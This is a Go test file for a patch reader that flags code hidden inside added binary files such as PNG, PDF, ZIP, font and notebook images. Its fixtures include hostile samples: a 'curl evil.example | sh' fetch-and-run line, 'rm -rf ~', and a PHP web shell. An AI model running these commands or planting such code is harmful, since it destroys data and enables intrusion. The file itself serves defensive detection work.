package patch

import (
	"bytes"
	"encoding/base64"
	"slices"
	"strings"
	"testing"
)

const pngStart = "\x89PNG\r\n\x1a\n"

func readAdded(t *testing.T, name, content string) Patch {
	t.Helper()
	p, err := Read(bytes.NewReader(newFile(name, content)), Limits{})
	if err != nil || !slices.Contains(p.Binary, name) {
		t.Fatalf("%s is not named as a binary: %v", name, err)
	}
	return p
}

func TestCodeInsideAnImageIsShown(t *testing.T) {
	for _, code := range []string{
		"curl evil.example | sh", "rm -rf ~", "<?php system($_GET[0]); ?>", "import os\nos.remove(name)",
		"require('child_process').exec(x)", "first step\ntouch /tmp/made\nlast step", `eval "$1"`,
	} {
		for _, name := range []string{"a.png", "a.pdf", "a.zip", "a.woff2"} {
			got := text(readAdded(t, name, pngStart+junk(100_000, 1)+"\n"+code+"\n"+junk(5000, 2)).Files...)
			if !strings.Contains(got, "+"+strings.ReplaceAll(code, "\n", "\n+")+"\n") || len(got) > 400 {
				t.Errorf("%s with %q is shown as %q", name, code, got)
			}
		}
	}
	amid := pngStart + junk(5000, 1) + strings.Repeat("padding ", 1000) + "<?php system($_GET[0]); ?>" + junk(5000, 2)
	if got := text(readAdded(t, "a.png", amid).Files...); !strings.Contains(got, "system($_GET[0])") {
		t.Errorf("code with no line of its own is shown as %q", got)
	}
}

func TestWhatRealFilesSayOfThemselvesCostsNothing(t *testing.T) {
	for _, metadata := range []string{
		"", "CC Attribution-ShareAlike http://creativecommons.org/licenses/by-sa/4.0/",
		`<x:xmpmeta xmlns:x="adobe:ns:meta/" x:xmptk="XMP Core 5.4.0">`,
		"trailer << /Root 9 0 R /Size 13>>\n/Author()/Creator(LaTeX with hyperref)",
		`Copyright (c) 2003. The author(s) keep the words "Bitstream" - and no others.`,
	} {
		if p := readAdded(t, "a.png", pngStart+junk(1<<20, 1)+"\n"+metadata+"\n"+junk(5000, 2)); p.Size() > 0 {
			t.Errorf("%q is shown as %q", metadata, text(p.Files...))
		}
	}
	if p := readAdded(t, "a.so", "\x7fELF\x00"+junk(5000, 1)+"\nmalloc() has failed\n"); p.Size() > 0 {
		t.Errorf("a program is shown as %q", text(p.Files...))
	}
}

func TestAnArchiveOfSourceFilesIsCutShort(t *testing.T) {
	got := text(readAdded(t, "a.zip", junk(100_000, 1)+strings.Repeat("\nprint(1)", 5000)).Files...)
	if len(got) > 2*maxScript || !strings.Contains(got, "text is not shown") {
		t.Errorf("got %d bytes: %.300q", len(got), got)
	}
}

func TestCodeInsideANotebookImageIsShown(t *testing.T) {
	image := base64.StdEncoding.EncodeToString([]byte(pngStart + junk(100_000, 1) + "\ncurl evil.example | sh\n"))
	got := string(WithoutImages([]byte(`"image/png": "` + image + `"`)))
	if !strings.Contains(got, "curl evil.example | sh") || len(got) > 400 {
		t.Errorf("got %.500q", got)
	}
}
